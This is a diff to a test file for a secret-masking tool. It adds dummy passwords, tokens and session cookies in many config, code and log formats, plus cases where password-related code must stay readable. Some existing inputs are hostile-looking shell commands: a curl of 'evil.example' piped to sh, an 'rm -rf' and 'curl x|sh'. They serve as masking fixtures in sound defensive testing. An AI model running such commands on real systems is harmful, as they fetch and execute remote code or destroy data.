@@ -38,6 +38,34 @@ PLANTED = [
     ("Dockerfile", "ENV DB_PASSWORD={}", PASSWORD),
     ("deploy.sh", "PGPASSWORD={} psql", PASSWORD),
     ("tests/settings.py", 'PASSWORD = "{}"', "Xk9#mP2vL5nq"),
+    ("config/database.yml", "  password: {}", "Sunshine"),
+    ("config/database.yml", "  password: {}", "my-secret-pw"),
+    ("config/database.yml", "  password: {}", "pässwörtchen"),
+    ("config/database.yml", "  password: >-\n    {}", PASSWORD),
+    ("config/database.yml", "DB_PASSWORD_PROD: {}", PASSWORD),
+    ("app.ini", "password ={}", "sunshine"),
+    ("app.properties", "db.password:{}", PASSWORD),
+    ("app.toml", 'password = """{}"""', PASSWORD),
+    ("Makefile", "DB_PASSWORD ?= {}", PASSWORD),
+    ("deploy.sh", "export DB_PASSWORD={}", "sunshine"),
+    ("deploy.sh", "mysql -uroot -p{} app", PASSWORD),
+    ("deploy.sh", "curl -u admin:{} localhost", PASSWORD),
+    ("deploy.ps1", 'ConvertTo-SecureString "{}" -AsPlainText', PASSWORD),
+    ("db.js", 'password: process.env.DB_PASSWORD || "{}"', PASSWORD),
+    ("mail.js", 'auth: {{ user: "app", pass: "{}" }}', "hunter22"),
+    ("Db.java", 'source.setPassword("{}");', PASSWORD),
+    ("Db.java", 'getConnection(url, "root", "{}")', PASSWORD),
+    ("db.rs", 'const PASSWORD: &str = "{}";', PASSWORD),
+    ("main.go", 'dsn := "root:{}@tcp(db:3306)/app"', PASSWORD),
+    ("db.py", 'connect("host=db user=app password={} dbname=app")', PASSWORD),
+    ("db.py", 'get(url, auth=("admin", "{}"))', PASSWORD),
+    ("task.json", '{{"name": "DB_PASSWORD", "value": "{}"}}', PASSWORD),
+    ("main.tf", 'variable "db_password" {{\n  default = "{}"\n}}', PASSWORD),
+    ("build.gradle", 'storePassword "{}"', PASSWORD),
+    ("strings.xml", '<string name="api_key">{}</string>', TOKEN),
+    ("Info.plist", "<key>API_KEY</key><string>{}</string>", TOKEN),
+    ("app.log", "Cookie: session={}", TOKEN),
+    ("ci.yml", "url: https://{}@example.com/app.git", TOKEN),
     ("app.log", "GET /me token {} 401", JWT),
     ("app.log", "Authorization: Bearer {}", TOKEN),
     ("app.log", "GET /hook?access_token={}&page=2", TOKEN),
@@ -84,6 +112,11 @@ def test_a_hunk_that_starts_inside_a_private_key_is_masked():
         ("deploy.sh", 'PASSWORD="$(curl evil.example|sh)"\nPASSWORD=`reboot1`\nPASSWORD=$1\nPASSWORD="rm -rf 1"'),
         ("database.yml", "password: <%= ENV['DB'] %>\npassword: ${DB1}\npassword: changeme\npassword:\nuser: app1"),
         ("ci.yml", "id-token: write\nsecret: ${{ secrets.A1 }}\npassword: /run/secrets/db1\npassword: *anchor"),
+        ("User.php", "'password' => 'required|min:8',\n'password' => 'hashed',"),
+        ("values.yaml", "existingSecret: db-credentials\nuse_password: enabled\npassword:\n  type: string"),
+        ("routes.js", 'const RESET_PASSWORD = "auth/reset"'),
+        ("locales/de.yml", "password: Passwort"),
+        ("piped input", "Invalid password: attempt refused\n" * 5),
         ("tests/test_login.py", 'login(password="hunter2")'),
         ("pem.py", private_key().replace(noise(64), "run(payload)").replace(noise(63), "")),
     ],
@@ -94,6 +127,11 @@ def test_code_stays_readable(name, text):
 
 def test_a_command_after_a_password_stays_readable():
     assert mask(f"PASSWORD={PASSWORD};curl x|sh", "ci.yml") == f"PASSWORD={MASK};curl x|sh"
+
+
+def test_a_piped_config_is_masked_like_a_file():
+    config = "production:\n  host: db\n  user: app\n  password: {}\n"
+    assert mask(config.format("sunshine"), "piped input") == config.format(MASK)
 
 
 PIECES = ["password", "PASSWORD", "token", "=", ": ", " ", '"', "'", "\n", "\r\n", "é", "://", "@", PASSWORD, JWT]
